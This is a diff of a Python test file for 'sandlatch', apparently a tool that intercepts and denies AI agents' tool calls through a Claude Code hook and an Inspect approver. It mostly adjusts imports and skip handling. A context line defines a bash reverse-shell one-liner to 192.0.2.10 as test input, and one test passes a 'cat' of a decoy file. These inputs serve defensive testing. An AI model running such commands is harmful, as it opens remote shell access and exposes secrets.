@@ -10,13 +10,13 @@ import time
 
 import pytest
 
-from sandlatch.check import check
+from sandlatch import check
 from sandlatch.pipelines.kafka.publisher import Publisher
 from sandlatch.schemas.errors import SandlatchError
 from tests.support.kafka import eventually, kafka  # noqa: F401
 from tests.support.live import BINDINGS, DECOY, TOKENS, Run, falco
 from tests.support.policy import binding, finding
-from tests.support.world import ROOT
+from tests.support.world import ROOT, unavailable
 
 TOKEN = TOKENS["gateway"]
 REVERSE_SHELL = "bash -i >& /dev/tcp/192.0.2.10/443 0>&1"
@@ -161,10 +161,11 @@ def test_the_claude_code_hook_denies_leaves_the_rest_to_claude_code_and_blocks_w
     assert hook(run, "ls", SANDLATCH_CHECK_TOKEN="").returncode == 2
 
 
+@pytest.mark.services
 def test_the_inspect_approver_keeps_a_denied_call_from_running(run, tmp_path):
     python = os.environ.get("INSPECT_PYTHON") or (importlib.util.find_spec("inspect_ai") and sys.executable)
     if not python:
-        pytest.skip("needs inspect_ai, here or in the interpreter that INSPECT_PYTHON names")
+        unavailable("needs inspect_ai, here or in the interpreter that INSPECT_PYTHON names")
     path = os.pathsep.join([str(ROOT / "src"), str(ROOT / "examples")])
     command = [python, ROOT / "tests/support/inspect_eval.py", "ls", f"cat {DECOY}"]
     printed = subprocess.check_output(command, env=environment(run, PYTHONPATH=path), cwd=tmp_path)
